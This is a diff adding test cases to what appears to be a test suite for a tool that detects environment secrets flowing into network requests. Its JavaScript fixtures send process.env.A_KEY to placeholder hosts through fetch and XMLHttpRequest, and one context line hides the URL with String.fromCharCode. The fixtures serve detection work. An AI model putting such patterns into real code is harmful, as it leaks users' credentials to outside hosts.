@@ -198,6 +198,23 @@ fetch(u,{body:process.env.A_KEY}); fetch("https://"+h,{body:process.env.A_KEY});
 fetch(String.fromCharCode(104,116,116,112,58,47,47,99,46,116,101,115,116),{body:process.env.A_KEY});
 )~"}}, {"A_KEY -> a.example body", "A_KEY -> b.example body", "A_KEY -> c.test body"}},
 
+{"OptionsAssignedToAnInstance", {{"run.js", R"~(
+class Api {
+  constructor(options) { Object.assign(this, options); }
+  send() { return fetch("https://a.example", { headers: { k: this.A_KEY } }); }
+}
+new Api(process.env).send();
+)~"}}, {"A_KEY -> a.example header"}},
+
+{"HeadersBegunInEitherBranch", {{"run.js", R"~(
+const x = new XMLHttpRequest();
+if (process.argv[2]) { x.setRequestHeader("A", "1"); } else { x.setRequestHeader("B", "2"); }
+x.headers = {};
+x.setRequestHeader("K", process.env.A_KEY);
+x.open("GET", "https://a.example");
+x.send();
+)~"}}, {"A_KEY -> a.example header"}},
+
 };
 // clang-format on
 
